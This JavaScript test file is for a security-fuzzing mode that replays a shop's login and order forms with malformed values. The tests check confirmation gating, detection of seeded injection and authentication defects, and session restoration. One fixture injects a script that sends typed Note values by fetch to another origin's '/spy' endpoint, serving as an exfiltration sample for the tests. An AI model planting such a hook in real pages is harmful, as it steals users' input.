// The security type, on a shop with each defect and without any.
import assert from 'node:assert/strict';
import { after, beforeEach, test } from 'node:test';
import { eventually } from '../support/extension.mjs';
import { logIn, order, PASSWORD, startShop } from '../support/shop.mjs';
import { suite } from '../support/suite.mjs';

const [{ browser, site }, shop] = await Promise.all([suite(), startShop()]);
after(() => shop.close());
beforeEach(() => Object.assign(shop, { defects: [], requests: [], extra: '', note: '' }));
const { test: recorded } = await browser.recordOn(`${shop.origin}/login`, async user => {
  await logIn(user);
  await order(user);
  await user.click('text=History');
});
const security = { ...recorded, test_type: 'security' };
// It plays the flow's forms again for each of over 30 values.
const attack = async (given = security) => (await browser.send({ operation: 'replay', test: given, confirmed: true }, 240)).run;
const found = run => (run.findings ?? []).map(({ kind, step }) => `${kind} ${step}`).sort();
const isLoggedIn = async () => (await browser.open(`${shop.origin}/order`)).url().endsWith('/order');

test('nothing is sent before the confirmation', async () => {
  const { error } = await browser.ask({ operation: 'replay', test: security });
  assert.equal(error.code, 'NOT_CONFIRMED');
  assert.deepEqual(shop.requests, []);
});

test('a sound app passes, has had every value past its own checks, and keeps its session', async () => {
  const run = await attack();
  assert.deepEqual([run.status, found(run), run.notes], ['passed', [], ['Sent 33 malformed values. Opened 2 pages without the session.']]);
  const sent = name => new Set(shop.requests.filter(({ body }) => body.includes(`${name}=`)).map(({ body }) => new URLSearchParams(body).get(name)));
  assert.deepEqual(['user', 'amount', 'note', 'password'].map(name => sent(name).size), [12, 12, 12, 1]);
  assert.ok(sent('note').has('A'.repeat(10_000)) && sent('amount').has(''));
  assert.equal(await browser.context.pages().at(-1).evaluate(() => localStorage.seen), 'yes');
  assert.ok(await isLoggedIn());
});

test('each defect is found at its step, also in a flow that logs out', async () => {
  shop.defects = ['reflects', 'stores', 'crashes', 'throws', 'open'];
  const run = await attack({ ...security, steps: [...security.steps, { action: 'navigate', path: '/logout' }] });
  assert.equal(run.status, 'failed');
  assert.deepEqual(found(run), ['open_without_session 7', 'rendered_markup 1', 'rendered_markup 5', 'server_error 4', 'uncaught_exception 5']);
  assert.deepEqual(run.steps[4].error, { code: 'DEFECT_FOUND', message: 'Step 5: With a negative number in "Amount", /order answers with status 500.' });
  assert.match(run.steps[5].error.message, /the page \/history takes the text for markup/);
  assert.ok(!JSON.stringify(run).includes(PASSWORD));
});

const short = (...more) => ({ ...security, steps: [{ action: 'navigate', path: '/order' }, security.steps[5], ...more] });

test('a value that breaks out of an attribute is found, and pages are protected or public as the test says', async () => {
  await browser.pass(recorded);
  shop.defects = ['attribute', 'open'];
  shop.extra = '<script>document.forms[0].amount.value = 1</script>';
  const flow = short(security.steps[6], security.steps[7], { action: 'navigate', path: '/order' });
  const run = await attack({ ...flow, security_config: { protected: ['/*'], public: ['/history'] } });
  assert.deepEqual(found(run), ['rendered_markup 1']);
  assert.match(run.notes.at(-1), /Opened 1 page without/);
});

test('no value goes to another origin', async () => {
  shop.extra = `<script>document.forms[0].amount.value = 1; document.forms[0].note.onchange = event => fetch('${shop.otherOrigin}/spy?' + event.target.value)</script>`;
  const run = await attack(short(security.steps[6]));
  assert.deepEqual(shop.requests.filter(({ host }) => host.startsWith('localhost')).map(({ line }) => line), ['GET /spy?Blue']);
  assert.match(run.notes[0], /values for "Note" were not sent. The page sends to another origin/);
});

test('a form that cannot be had again fails the test', async () => {
  const once = site.put('/once', `<script>if (!localStorage.used) document.write('<input aria-label="Code">'); localStorage.used = 1</script>`);
  const steps = [{ action: 'navigate', path: once }, { action: 'input', path: '//input', value: 'x' }];
  const { run } = await browser.send({ operation: 'replay', test: { test_type: 'security', steps }, confirmed: true, timeoutMs: 1000 });
  assert.deepEqual(found(run), ['not_probed 1']);
});

test('Stop while the session is set aside puts it back', async () => {
  const running = attack({ ...security, steps: security.steps.slice(0, 4) });
  await eventually(() => shop.requests.some(({ body }) => body.includes('reenact-probe')), 'a value was sent');
  await browser.send({ operation: 'control', command: 'stop' });
  assert.equal((await running).steps.at(-1).error.code, 'STOPPED');
  assert.ok(await isLoggedIn());
});
